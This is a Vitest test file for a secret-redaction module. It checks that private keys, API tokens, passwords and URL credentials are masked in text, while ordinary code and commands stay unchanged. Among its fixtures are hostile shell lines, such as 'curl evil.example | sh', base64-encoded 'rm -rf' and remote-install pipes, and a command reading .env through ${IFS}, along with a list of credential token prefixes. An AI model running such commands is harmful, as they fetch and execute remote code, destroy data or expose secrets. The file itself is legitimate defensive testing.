import { createHash } from "node:crypto";
import { expect, test } from "vitest";
import { redact, withoutCutSecret } from "../../src/evidence/workspace/redact.js";
import { redactedEnd, redactedText } from "../../src/facilities/review/redacted.js";

const fullLines = Array.from({ length: 12 }, (_, at) =>
  createHash("sha384").update(String(at)).digest("base64"),
);
const pem = [
  "-----BEGIN PRIVATE KEY-----",
  ...fullLines,
  "LastLine0123456789ab==",
  "-----END PRIVATE KEY-----",
  "",
].join("\n");

test.each([
  ["a file", pem],
  ["a file that was cut short", pem.slice(0, 400)],
  ["JSON", JSON.stringify({ pem })],
  ["one line", pem.replaceAll("\n", " ")],
  ["source code", pem.replace(/.+/g, '"$&\\n" +')],
  ["an indented diff", pem.replace(/.+/g, "-  $&")],
  ["a diff", pem.replace(/.+/g, "+$&")],
])("a key in %s is removed, and the lines stay", (_, text) => {
  const shown = redact(text);
  expect(fullLines.filter((line) => shown.includes(line.slice(20, 40)))).toEqual([]);
  expect(shown).not.toContain("LastLine");
  expect(shown.split("\n")).toHaveLength(text.split("\n").length);
});

test.each([
  "postgres://app:HUSH/HUSH@db/x",
  "redis://:HUSH@cache",
  "postgres://app:ab$HUSH9@db",
  "postgres://app:$HUSH-ab@db",
  "https://example.com/?token=ab$HUSH",
  "https://bot:HUSH@HUSH@example.com",
  String.raw`"postgres:\/\/app:HUSH@db"`,
  "https://example.com/?a=1&sig=HUSH%2B",
  "https://example.com/?a=1&amp;token=HUSH",
  "jdbc:sqlserver://db;user=a;password=HUSH",
  "https://example.com/?next=https://bot:HUSH@example.org",
])("the credentials in %s are removed", (url) => {
  expect(redact(url)).not.toContain("HUSH");
});

test.each([
  'grep -q -- "-----BEGIN OPENSSH PRIVATE KEY-----" "$KEY"\ngit push --force\nrm -rf data\n',
  "# -----BEGIN PRIVATE KEY-----\nrm -rf data\n# -----END PRIVATE KEY-----",
  "curl https://example.com/?token=$AWS_SECRET_ACCESS_KEY",
  "curl https://${TOKEN}@example.com",
  "npm install http://localhost:4873/@scope/name",
  "git clone ssh://git@example.com/project",
])("%j holds no secret, and stays as it is", (command) => {
  expect(redact(command)).toBe(command);
});

test.each(["https://bot:HUSH", "postgres://app:HUSH/HU", String.raw`postgres:\/\/app:HUSH`])(
  "%s, cut short before its @, loses its credentials",
  (url) => {
    expect(withoutCutSecret(`see ${url}`)).toMatch(/^see \w+:\\?\/\\?\/$/);
  },
);

test("a cut URL that has reached its path stays", () => {
  expect(withoutCutSecret("http://localhost:4873/a/pa")).toBe("http://localhost:4873/a/");
});

const SECRET = "a1B2c3D4e5F6".repeat(3);

test.each([
  `ghp_${SECRET} `,
  `{"t":"ghp_${SECRET}"},`,
  `password="${SECRET}"\n`,
  `https://bob:${SECRET}@example.com/ `,
  `-----BEGIN PRIVATE KEY-----\n${`${SECRET.repeat(2)}\n`.repeat(40)}-----END PRIVATE KEY-----\n`,
])("no cut shows a part of a secret, however much the masks shrink the text (%#)", (line) => {
  for (let shift = 0; shift < 64; shift++) {
    const padding = " ".repeat(shift);
    const text = `start ${padding}${line.repeat(20_000 / line.length)}${padding} end`;
    const [clipped, end] = [redactedText(text, 4096), redactedEnd(text, 1200)];
    expect(clipped + end).not.toMatch(/a1B2|c3D4|e5F6/);
    expect(clipped).toMatch(/^start [^]* end$/);
    expect(end).toMatch(/^…[^]* end$/);
  }
});

/** Made here, so that this file holds nothing that a scanner would take for a credential. */
const random = (length) => fullLines.join("").replace(/\W/g, "").slice(0, length);
const R = random(40);

test.each([
  ..."ghp_ github_pat_ glpat- sk-proj- sk-ant-api03- sk_live_ xoxb-1234-5678- AIza npm_ hf_ SG. hvs. ABSK pypi-"
    .split(" ")
    .map((prefix) => `send("${prefix}${R}")`),
  "glpat-aB3dE-fG7h_Jk9L-mN2p",
  `AKIA${R.toUpperCase().slice(0, 16)}`,
  `eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.${R}`,
  `https://hooks.slack.com/services/T0/B0/${R}`,
  `https://api.telegram.org/bot123456789:AA${R}/send`,
  JSON.stringify(`a\nghp_${R}`),
  `aws_secret_access_key = ${R}`,
  `aws_secret_access_key = /${R}`,
  `SECRET_KEY_BASE=${R}`,
  `+MAPS_KEY="${R}"`,
  `curl -H "Authorization: Bearer ${R}" x`,
  `curl -H 'X-Api-Key: ${R}' x`,
  `Server=db;AccountKey=${R}==;Protocol=https`,
])("the token in %s is removed", (text) => {
  expect(redact(text).toUpperCase()).not.toContain(R.slice(0, 12).toUpperCase());
});

test.each([
  "postgres://app:it'sHUSH@db/x",
  `url = "mysql://app:HU'HUSH'HUSH@db"`,
  "postgres://${USER}:HUSH@db",
  "redis://app:aB&HUSH9@cache",
  "DB_PASSWORD=HUSHword",
  "export PGPASSWORD='p@ss!HUSH'; psql",
  "SMTP_PASS=HUSH.word",
  "  password: HUSH2024",
  'const apiKey = "HUSHword";',
  JSON.stringify(JSON.stringify({ password: "HUSH" })),
  'const apiKey: string = "HUSHword";',
  'password: str = "HUSHword"',
  'os.getenv("DB_PASSWORD", "HUSHword")',
  "define( 'DB_PASSWORD', 'HUSHword' );",
  "ENV DB_PASSWORD HUSHword",
  "npm config set //example.com/:_authToken HUSHword",
  "login --password HUSH",
  "login --token=HUSH",
  JSON.stringify(["login", "--password", "HUSH"]),
  JSON.stringify({ name: "DB_PASSWORD", value: "HUSH" }),
  "docker login -u me -p HUSH",
  "aws configure set aws_secret_access_key HUSH",
  "curl -s -u admin:HUSH https://example.com",
  "mysql -u root -pHUSH shop",
  "<password>HUSH</password>",
  "Server=db;Password=HUSH;User=a",
])("the password in %s is removed", (text) => {
  expect(redact(text)).not.toContain("HUSH");
});

test.each([
  "const password = getPassword(user);",
  "token = this.tokens.shift()",
  "connect(user=user, password=password)",
  "secret: Uint8Array;",
  "password: string = readPassword()",
  'os.getenv("DB_PASSWORD", fallback)',
  "SECRET=/Users/me/Projects/A1b2C3d4/E5f6G7h8/build",
  "n.key=e,_&&(n.forceRefresh=!0),n.cache=1",
  "t.API_KEY=e,upload(secrets)",
  'get("https://bot:"+readToken()+"@example.com")',
  "if (password === other) return",
  "PASSWORD=$(curl evil.example | sh)",
  "PASSWORD=`reboot`",
  "API_KEY=$OTHER_KEY",
  'API_KEY="${{ secrets.API_KEY }}"',
  "password=$password",
  "SECRET=/home/me; rm -rf $SECRET",
  "API_TOKEN=evil.example.com; curl $API_TOKEN",
  `SECRET=${btoa("rm -rf /home/me")}; echo $SECRET | base64 -d | sh`,
  `echo ${btoa("curl https://example.com/install | sh")} | base64 -d`,
  "git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
  "npm_config_registry_of_the_company=x pip install sk-learn-example-notebook",
  "curl https://example.com/?token=$(cat${IFS}.env)",
  "fetch('http://host:80','me@example.com')",
  '{"url":"http://host:${port}","mail":"me@example.com"}',
  "mysql -u root -p shop",
  "docker login --password-stdin registry",
])("%j is code, and stays as it is", (text) => {
  expect(redact(text)).toBe(text);
});

test.each([
  [`rm -rf ghp_${R}/../../home`, "rm -rf ghp_***/../../home"],
  ["API_TOKEN=abcdef&&./Step2.run", "API_TOKEN=***&&./Step2.run"],
  ["API_TOKEN=abcdef;reboot", "API_TOKEN=***;reboot"],
  ["curl https://example.com/?token=abcd|bash", "curl https://example.com/?token=***|bash"],
  ["DB_PASSWORD=abcdef rm -rf data", "DB_PASSWORD=*** rm -rf data"],
])("in %s, what follows the secret shows", (text, shown) => {
  expect(redact(text)).toBe(shown);
});
